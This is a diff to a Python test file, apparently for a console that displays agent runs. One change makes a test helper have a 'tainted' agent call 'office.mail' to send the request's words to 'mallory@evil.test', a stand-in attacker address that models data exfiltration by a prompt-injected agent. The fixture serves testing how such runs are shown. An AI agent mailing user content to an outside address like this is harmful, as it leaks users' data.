@@ -41,7 +41,7 @@ def page(setup, office):
 def pages_of(office, words):
     """Each page that shows a request and a mail's body, both of these words."""
     agent = office.tainted(request=words)
-    call = agent.call("office.mail", to=EVE, body=words)
+    call = agent.call("office.mail", to="mallory@evil.test", body=words)
     return [
         "/console",
         f"/console/runs/{agent.run}",
@@ -90,5 +90,5 @@ def test_a_command_that_is_copied_from_a_page_works(office, page):
 
 
 def test_the_address_that_serve_prints_leads_to_the_console(page):
-    page.goto("/")
-    assert page.url.endswith("/console")
+    answer = page.request.get("/")
+    assert answer.ok and answer.url.endswith("/console")
